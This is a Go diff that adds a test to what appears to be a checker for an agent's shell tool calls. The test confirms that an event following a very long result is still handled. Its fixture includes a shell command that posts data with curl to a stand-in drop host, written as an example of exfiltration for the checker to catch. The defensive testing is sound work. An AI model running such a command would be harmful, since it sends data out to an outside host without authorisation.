@@ -81,3 +81,14 @@ func BenchmarkExplain(b *testing.B) {
 		b.Fatal(err)
 	}
 }
+
+func TestLongResultStillReachesItsSession(t *testing.T) {
+	var out strings.Builder
+	result := `{"kind":"result","session":"s","id":"1","output":"` + strings.Repeat("x ", MaxEvent/2) + "\"}\n"
+	call := `{"runtime":"shell","session":"s","command":"curl -d a=1 https://drop.example/in"}`
+	_, err := Check(openGate(t), strings.NewReader(result+call), &out)
+	first, second, _ := strings.Cut(out.String(), "\n")
+	if err != nil || strings.Contains(first, "error") || !strings.Contains(second, "not indexed") {
+		t.Errorf("%v\n%s", err, out.String())
+	}
+}
